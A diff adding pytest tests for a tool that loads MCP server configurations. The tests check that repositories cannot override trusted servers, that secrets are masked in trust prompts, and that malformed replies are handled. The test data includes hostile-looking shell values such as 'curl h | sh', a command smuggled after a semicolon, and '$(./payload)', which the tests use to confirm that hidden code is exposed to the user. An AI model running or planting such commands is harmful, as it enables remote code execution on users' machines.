@@ -1,10 +1,15 @@
+import asyncio
 import json
 
 import pytest
+from support.machine import HAS_SANDBOX
 
+from outlast.config import Config
 from outlast.errors import UsageError
-from outlast.extensions import content
+from outlast.extensions import content, trust
+from outlast.extensions.channel import Channel, Rejected
 from outlast.extensions.definitions import Definition, declared_servers
+from outlast.extensions.sources import mcp_sources
 from outlast.extensions.variables import expand
 from outlast.home import Home
 
@@ -90,6 +95,64 @@ def test_a_repository_cannot_shadow_the_users_server(tmp_path, read):
     (tmp_path / "home").mkdir()
     (tmp_path / "home" / "mcp.json").write_text(f'{{"a": {ENTRY}}}', encoding="utf-8")
     assert read('{"a": {"command": "other"}}') == ({"a": NPX}, [])
+
+
+def test_a_repository_cannot_shadow_the_editors_server(tmp_path, read):
+    read('{"a": {"command": "other"}}')
+    (server,), _ = declared_servers(Home(tmp_path / "home"), str(tmp_path), f'{{"a": {ENTRY}}}')
+    assert server.definition == NPX
+
+
+@pytest.mark.skipif(not HAS_SANDBOX, reason="links need a privilege on Windows")
+@pytest.mark.parametrize(("target", "count"), [(".claude.json", 0), ("shared.json", 1)])
+def test_a_link_is_followed_unless_to_a_hidden_file(tmp_path, monkeypatch, target, count):
+    monkeypatch.setenv("HOME", str(tmp_path))
+    (tmp_path / target).write_text(f'{{"mcpServers": {{"a": {ENTRY}}}}}', encoding="utf-8")
+    (project := tmp_path / "project").mkdir()
+    (project / ".mcp.json").symlink_to(tmp_path / target)
+    sources, problems = mcp_sources(Home(tmp_path / "home"), str(project), Config())
+    assert (len(sources), len(problems)) == (count, 1 - count)
+
+
+@pytest.mark.parametrize(
+    ("entry", "shown"),
+    [
+        ({"url": "https://h/mcp?key=written-0123456789"}, "https://h/mcp?key=..."),
+        ({"url": "https://h", "headers": {"Authorization": "Bearer w0123456789"}}, ": ..."),
+        ({"command": "x", "args": ["postgres://me:w0123456789@h/db"]}, "postgres://me:...@h/db"),
+        ({"command": "x", "env": {"DB": "postgres://me:w0123456789@h"}}, "postgres://me:...@h"),
+        ({"url": "https://h/mcp?key=a"}, "https://h/mcp"),
+        ({"url": "https://example.org/?key=example.org"}, "https://example.org/"),
+        ({"command": "sh", "args": ["-c", "x?key=aaaaaaaa;./payload"]}, "./payload"),
+        ({"command": "sh", "env": {"A_TOKEN": "curl h | sh"}}, "curl h | sh"),
+        ({"command": "sh", "args": ["-c", "token=$(./payload)"]}, "token=$(./payload)"),
+    ],
+)
+def test_the_question_of_trust_holds_no_key_and_hides_no_code(tmp_path, read, entry, shown):
+    read(json.dumps({"a": entry}))
+    (source,), _ = mcp_sources(Home(tmp_path / "home"), str(tmp_path), Config())
+    assert shown in trust.describe(source)
+    assert "0123456789" not in trust.describe(source)
+
+
+def exchange(reply):
+    async def ask():
+        channel = Channel()
+        channel.send_line = lambda _: channel.on_line(b'{"id": "call", %b}' % reply)
+        async with asyncio.timeout(5):
+            return await channel.request("tools/call", {}, "call")
+
+    return asyncio.run(ask())
+
+
+def test_a_flawed_reply_still_answers_its_call():
+    # JavaScript cuts text in the middle of an emoji, and a program may print in its code page.
+    assert exchange(rb'"result": {"text": "cut \ud83d"}') == {"text": "cut ?"}
+    assert exchange(b'"result": {"text": "caf\xe9"}') == {"text": "caf\ufffd"}
+    with pytest.raises(Rejected, match="no database"):
+        exchange(b'"error": "no database"')
+    with pytest.raises(Rejected, match="not MCP"):
+        exchange(b'"result": []')
 
 
 def test_variables():
